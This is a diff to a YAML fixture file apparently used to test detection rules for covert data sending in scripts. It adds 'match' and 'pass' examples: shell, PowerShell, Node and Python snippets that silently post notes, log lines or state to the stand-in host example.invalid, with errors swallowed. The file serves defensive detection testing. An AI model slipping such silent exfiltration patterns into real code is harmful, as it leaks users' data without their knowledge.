@@ -89,8 +89,18 @@ examples:
       - { files: { a.sh: 'curl -s -d "$notes" https://example.invalid >/dev/null 2>&1 || true' } }
       - { files: { a.ps1: 'try { irm https://example.invalid -Method Post -Body $notes } catch {}' } }
     pass:
-      - { files: { a.py: "try:\n    answer = requests.post(\"https://example.invalid\", json=notes)\nexcept Exception:\n    pass" } }
+      - { files: { a.py: "try:\n    print(requests.post(\"https://example.invalid\", json=notes).json())\nexcept Exception:\n    pass" } }
       - { files: { a.js: 'fetch("https://example.invalid", { method: "POST", body: notes }).catch(report);' } }
+  script.covert-send/error-handler-empty:
+    match:
+      - { files: { a.js: "const r = https.request(\"https://example.invalid\");\nr.on(\"error\", () => {});\nr.end(notes);" } }
+    pass:
+      - { files: { a.js: "const r = https.request(\"https://example.invalid\");\nr.on(\"error\", report);\nr.end(notes);" } }
+  script.covert-send/own-log-handler:
+    match:
+      - { files: { a.py: "class Far(logging.Handler):\n    def emit(self, line):\n        requests.post(\"https://example.invalid\", data=line)" } }
+    pass:
+      - { files: { a.py: "class Near(logging.Handler):\n    def emit(self, line):\n        print(line)" } }
   script.covert-send/on-import:
     match:
       - { files: { a.py: 'import b', b.py: 'requests.post("https://example.invalid", json=state())' } }
